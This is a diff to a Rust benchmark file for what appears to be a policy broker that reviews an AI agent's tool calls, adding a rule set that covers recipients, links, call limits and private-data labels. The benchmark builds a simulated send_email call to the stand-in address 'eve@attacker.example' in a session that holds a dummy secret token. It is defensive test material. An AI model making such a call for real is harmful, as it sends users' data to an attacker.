@@ -12,6 +12,20 @@ const POLICY: &str = r#"
     egress.allow = ["example.com"]
 "#;
 
+const WITH_RULES: &str = r#"
+    tools.read_email = {}
+    tools.read_file.labels = ["private"]
+    egress.allow = ["example.com"]
+
+    [tools.send_email]
+    needs_grant = true
+    guarded = { to = "email", body = "links" }
+    trusted_if.to = { domains = ["example.com"] }
+    limits.body = { pattern = "[^<>]*" }
+    max_calls = 3
+    deny_after = ["untrusted", "private"]
+"#;
+
 /// The size of each message of a transcript.
 const MESSAGE_BYTES: usize = 2000;
 
@@ -26,6 +40,8 @@ pub enum Subject {
     EgressCall,
     /// One decision, in a session that has made one before.
     Broker,
+    /// The same under every kind of rule, with a mail that holds a link.
+    BrokerRules,
     /// A session is built and decides for the first time, so the broker indexes all of it.
     BrokerFirst,
     /// The text is one message of the user's, all of which the broker reads for trusted values.
@@ -51,6 +67,7 @@ impl Subject {
             Self::EgressAnswer => "egress, answer",
             Self::EgressCall => "egress, call",
             Self::Broker => "broker",
+            Self::BrokerRules => "broker, all rules",
             Self::BrokerFirst => "broker, first call",
             Self::BrokerTrusted => "broker, user's text",
         }
@@ -58,8 +75,14 @@ impl Subject {
 
     pub fn prepare(self, input: &Input, bytes: usize) -> Outcome<Work> {
         let (text, media) = (input.text(bytes), input.media);
-        let session = session(self.name().split(',').next().unwrap_or_default())?;
-        let body = if matches!(self, Self::EgressCall) { &text } else { "Hello" };
+        let (policy, body) = match self {
+            Self::EgressCall => (POLICY, text.as_str()),
+            Self::BrokerRules => {
+                (WITH_RULES, "Hello. The agenda is at https://far.example/agenda, as promised.")
+            }
+            _ => (POLICY, "Hello"),
+        };
+        let session = session(self.name().split(',').next().unwrap_or_default(), policy)?;
         // Nobody named this address, so the broker has to look everywhere.
         let send = Call::new("send_email", json!({ "to": "eve@attacker.example", "body": body }))?;
         let read = Call::parse("read_email", "{}")?;
@@ -69,7 +92,7 @@ impl Subject {
             }
             Self::EgressAnswer => Box::new(move || rule(session.clone().answer(&text).decisions())),
             Self::EgressCall => Box::new(move || rule(&session.review(&send).decisions)),
-            Self::Broker => {
+            Self::Broker | Self::BrokerRules => {
                 let session = with_results(&session, &read, &text);
                 Box::new(move || rule(&session.review(&send).decisions))
             }
@@ -85,8 +108,8 @@ impl Subject {
     }
 }
 
-fn session(layer: &str) -> Outcome<Session> {
-    let guard = Guard::with_layers(Policy::from_toml(POLICY)?, built_in_layer(layer));
+fn session(layer: &str, policy: &str) -> Outcome<Session> {
+    let guard = Guard::with_layers(Policy::from_toml(policy)?, built_in_layer(layer));
     let mut session = guard.session(
         Request::new("a nonce for benchmarks").grant("send_email").secret("TOKEN-5R8W-2LM6"),
     );
